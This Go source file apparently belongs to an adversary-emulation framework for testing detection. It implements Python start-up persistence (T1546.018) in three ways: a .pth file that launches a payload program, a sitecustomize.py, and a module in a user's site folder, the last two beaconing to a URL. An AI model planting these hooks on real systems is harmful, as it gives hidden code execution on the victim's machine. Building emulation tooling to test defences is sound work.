package technique

import (
	"path"
	"strings"

	"github.com/postmortem/postmortem/internal/proving/stage"
)

var pythonHook = &Technique{
	Name: "python_hook", Stage: stage.Persistence, ID: "T1546.018",
	Twin: "An editable install; a tracing agent's start-up hook",
	Variations: []Variation{
		{Is: "a .pth file with an import line", Needs: Root, Do: func(a *Act) {
			program := a.payload()
			a.write(a.Host.Distro.PythonPackages+"/"+a.name()+".pth", 0o644, "import subprocess; subprocess.Popen(['"+program+"'])\n")
		}},
		{Is: "sitecustomize.py", Needs: Root, Touches: "sitecustomize", Do: func(a *Act) {
			a.write(a.Host.Distro.PythonPackages+"/sitecustomize.py", 0o644, pythonCallout(a))
		}},
		{Is: "a module and its .pth in a user's site folder", Do: func(a *Act) {
			module := strings.ReplaceAll(a.name(), "-", "_")
			stem := a.as.Home + "/.local/lib/" + path.Base(path.Dir(a.Host.Distro.PythonPackages)) + "/site-packages/" + module
			a.write(stem+".py", 0o644, pythonCallout(a))
			a.write(stem+".pth", 0o644, "import "+module+"\n")
		}},
	},
}

func pythonCallout(a *Act) string {
	return "import urllib.request\ntry:\n    urllib.request.urlopen('" + a.url() + "', timeout=" + a.Number(1, 9) + ")\nexcept OSError:\n    pass\n"
}
